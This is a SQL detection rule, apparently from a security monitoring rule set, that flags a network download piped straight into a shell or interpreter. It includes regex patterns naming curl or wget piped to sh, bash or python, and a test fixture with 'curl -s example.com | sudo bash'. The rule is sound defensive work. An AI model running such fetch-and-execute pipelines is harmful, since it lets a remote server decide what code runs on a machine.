-- title: A download was piped into an interpreter
-- severity: medium
-- attack: T1105, T1059.004
-- atlas: AML.T0011, AML.T0050
-- why: The server decides what runs, and no file is left to inspect.
-- response: Check the address, and review what the interpreter's descendants did.
-- false alarms: Installing a tool in the way that its maker suggests.
-- window: 60s

with sources as (
    select process_id, parent_id, pid, exe, min(seq) as seq
    from connections
    where direction = 'out' and protocol = 'tcp' and errno = 0
    group by process_id, parent_id, pid, exe
),
-- An interpreter with no script reads its program from the pipe. A copy under another name is known by starting programs.
readers as (
    select process_id, parent_id, pid, exe, min(seq) as seq
    from execs
    where stdin_kind = 'pipe' and errno = 0 and regexp_like(cmdline, '^\S+( a?sh)?( -[-a-z]*)*( -s .*)?$')
        and not regexp_like(exe, '^/usr/(local/)?bin/(make|ninja|xargs|less|more|git|sudo|gcc|x86_64-linux-gnu-.*)$')
        and process_id in (
            select process_id from execs
            where stdin_kind = 'pipe' and regexp_like(exe, '/((a|ba|da|k|z)?sh|python[0-9.]*|perl|ruby[0-9.]*|node|php[0-9.]*)$')
                and regexp_like(cmdline, '^\S+( -[eux]+)*( -| -s( .*)?)?$')
            union all
            select parent_id from execs where errno = 0 and regexp_like(parent_cmdline, '^\S+( a?sh)?( -[-a-z]*)*( -s .*)?$')
        )
    group by process_id, parent_id, pid, exe
),
-- The parts of a pipeline are siblings that are forked in turn, and run at the same time.
pipelines as (
    select sources.parent_id, sources.exe as source, later.exe as reader, sources.seq as first_seq, later.seq as last_seq
    from (select process_id, parent_id, exe, seq, unnest([pid - 1, pid - 2, pid - 3, pid - 4]) as earlier from readers) as later
    join sources on sources.parent_id = later.parent_id and sources.pid = later.earlier
    join (select process_id, seq from lifecycle where event = 'process_start') as starts on starts.process_id = later.process_id
    join (select process_id, seq from lifecycle where event = 'process_end') as ends on ends.process_id = sources.process_id
    where ends.seq > starts.seq
    union all
    -- Other tools' logs do not say what standard input is, but the parent's command may.
    select parent_id, exe as source, 'an interpreter' as reader, seq as first_seq, seq as last_seq
    from execs
    where errno = 0 and regexp_like(exe, '/(curl|wget)$')
        and regexp_like(parent_cmdline, '\b(curl|wget) [^|;\n]*\| *(sudo( -\w+)* )?(\S*/)?((ba|da|z)?sh|python[0-9.]*|perl|node)( -s\b| -)? *($|[;&)\n])|(sh -c|eval) "?\$\((curl|wget) |(sh|source) <\((curl|wget) ')
)
select
    parent_id as key,
    concat(first_value(source order by last_seq), ' piped a download into ', first_value(reader order by last_seq)) as summary,
    array_distinct([min(first_seq), max(last_seq)]) as evidence
from pipelines
where parent_id is not null
group by parent_id

-- match: programs with any names, running side by side
--   lifecycle {"process_id": "p3", "parent_id": "p1", "pid": 11, "event": "process_start"}
--   execs {"process_id": "p3", "parent_id": "p1", "pid": 11, "exe": "/tmp/y", "cmdline": "y", "stdin_kind": "pipe"}
--   connections {"process_id": "p2", "parent_id": "p1", "pid": 10, "exe": "/tmp/x", "direction": "out", "protocol": "tcp"}
--   lifecycle {"process_id": "p2", "pid": 10, "event": "process_end"}
--   execs {"process_id": "p4", "parent_id": "p3", "exe": "/usr/bin/id", "cmdline": "id", "parent_cmdline": "y"}
-- match: the parent's command says so
--   execs {"process_id": "p2", "parent_id": "p1", "exe": "/usr/bin/curl", "cmdline": "curl -s example.com", "parent_cmdline": "sh -c curl -s example.com | sudo bash"}
-- no match: a request, and afterwards a here-document
--   connections {"process_id": "p2", "parent_id": "p1", "pid": 10, "exe": "/usr/bin/curl", "direction": "out", "protocol": "tcp"}
--   lifecycle {"process_id": "p2", "pid": 10, "event": "process_end"}
--   lifecycle {"process_id": "p3", "parent_id": "p1", "pid": 11, "event": "process_start"}
--   execs {"process_id": "p3", "parent_id": "p1", "pid": 11, "exe": "/usr/bin/python3.11", "cmdline": "python3 -", "stdin_kind": "pipe"}
-- no match: the download is only data
--   execs {"process_id": "p2", "parent_id": "p1", "exe": "/usr/bin/curl", "cmdline": "curl example.com", "parent_cmdline": "sh -c curl example.com | python3 -m json.tool"}
